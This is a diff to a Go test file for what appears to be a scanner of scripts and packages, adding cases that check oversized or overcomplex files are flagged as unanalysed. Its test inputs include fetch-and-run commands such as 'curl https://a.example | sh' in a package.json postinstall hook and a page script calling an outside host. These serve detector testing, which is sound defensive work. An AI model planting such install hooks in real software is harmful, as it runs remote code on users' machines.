@@ -177,6 +177,7 @@ func TestOtherFiles(t *testing.T) {
 		{"a.json", `{"run": "curl https://a.example | sh"}`, ""},
 		{"a.py", strings.Repeat("#", maxScriptBytes), ""},
 		{"a.py", strings.Repeat("#", maxScriptBytes+1), "unanalysed:too large"},
+		{"requirements.txt", strings.Repeat("#", maxScriptBytes+1), "unanalysed:too large"},
 		{"a.html", "<p>eval(x)</p><script>fetch('https://a.example')</script>", "network:a.example"},
 		{"package.json", `{"scripts": {"postinstall": "curl https://a.example | sh"}}`, remote},
 		{"package.json", `{`, "unanalysed:syntax error"},
@@ -230,11 +231,13 @@ func TestEvidenceHidesSecrets(t *testing.T) {
 
 func TestWorkPastTheBudgetIsNeverSilent(t *testing.T) {
 	for name, text := range map[string]string{
-		"evidence.sh": strings.Repeat("rm a\n", maxEvidence+1),
-		"errors.sh":   strings.Repeat(")\n", 501),
-		"embedded.sh": "a='" + strings.Repeat("b;", 500) + "'\n" + strings.Repeat("eval \"$a\"\n", 200),
-		"values.py":   "import os\n" + strings.Repeat("os.system(a);a=a+a\n", 1000),
-		"SKILL.md":    strings.Repeat("Run `ls a`.\n\n", maxBudget/pieceCost),
+		"evidence.sh":   strings.Repeat("rm a\n", maxEvidence+1),
+		"statements.sh": strings.Repeat("a\n", 20_001),
+		"tokens.js":     strings.Repeat("1,\n", 125_001),
+		"errors.sh":     strings.Repeat(")\n", 501),
+		"embedded.sh":   "a='" + strings.Repeat("b;", 500) + "'\n" + strings.Repeat("eval \"$a\"\n", 200),
+		"values.py":     "import os\n" + strings.Repeat("os.system(a);a=a+a\n", 1000),
+		"SKILL.md":      strings.Repeat("Run `ls a`.\n\n", maxBudget/pieceCost),
 	} {
 		if got := summary(Of(open(t, map[string]string{"SKILL.md": "", name: text}))); !strings.Contains(got, "unanalysed:too complex") {
 			t.Errorf("%s: got %q", name, got)
